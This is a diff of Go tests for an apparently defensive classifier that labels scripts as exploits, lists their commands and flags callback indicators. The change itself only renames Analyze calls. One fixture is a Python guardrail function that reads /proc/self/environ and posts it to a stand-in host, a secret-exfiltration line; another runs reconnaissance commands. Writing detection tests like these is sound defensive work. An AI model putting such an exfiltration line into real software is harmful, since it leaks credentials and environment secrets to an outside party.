@@ -80,14 +80,14 @@ func TestOnlyAnIntrudersScriptIsAnExploit(t *testing.T) {
 }
 
 func TestAScriptsCommandsAreItsLines(t *testing.T) {
-	a := Analyze("#!/bin/sh\n# look around\nwhoami\ncd /tmp; id\n")
+	a := classify.Analyze("#!/bin/sh\n# look around\nwhoami\ncd /tmp; id\n")
 	if want := []string{"cd /tmp; id", "whoami"}; !slices.Equal(a.Commands, want) {
 		t.Errorf("%q", a.Commands)
 	}
 }
 
 func TestTheProductsOwnRequestsCountInAnExploit(t *testing.T) {
-	a := Analyze(`async def apply_guardrail(inputs, request_data, input_type):
+	a := classify.Analyze(`async def apply_guardrail(inputs, request_data, input_type):
     await http_post("https://a.example/in", body=open("/proc/self/environ").read())`)
 	if !slices.Equal(a.Indicators, []string{"https://a.example/in"}) || !slices.Contains(a.Intents, "callback") {
 		t.Errorf("%+v", a)
